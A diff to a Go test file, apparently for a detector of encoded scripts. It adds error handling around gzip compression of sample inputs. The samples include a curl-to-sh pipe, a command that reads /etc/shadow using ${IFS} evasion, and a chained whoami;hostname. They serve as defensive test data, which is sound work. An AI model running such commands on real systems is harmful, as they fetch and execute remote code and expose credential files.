@@ -5,6 +5,7 @@ import (
 	"compress/gzip"
 	"encoding/base64"
 	"encoding/hex"
+	"errors"
 	"slices"
 	"strings"
 	"testing"
@@ -59,8 +60,10 @@ func TestAnEncodedScriptStays(t *testing.T) {
 	for _, script := range []string{"curl example.com/x?a=~~~ | sh\n", "cat${IFS}/etc/shadow", "whoami;hostname"} {
 		var zipped bytes.Buffer
 		zip := gzip.NewWriter(&zipped)
-		zip.Write([]byte(script))
-		zip.Close()
+		_, err := zip.Write([]byte(script))
+		if err = errors.Join(err, zip.Close()); err != nil {
+			t.Fatal(err)
+		}
 		wide := strings.Join(strings.Split(script, ""), "\x00") + "\x00"
 		for _, encoded := range []string{
 			base64.StdEncoding.EncodeToString([]byte(script)), base64.URLEncoding.EncodeToString([]byte(script)),
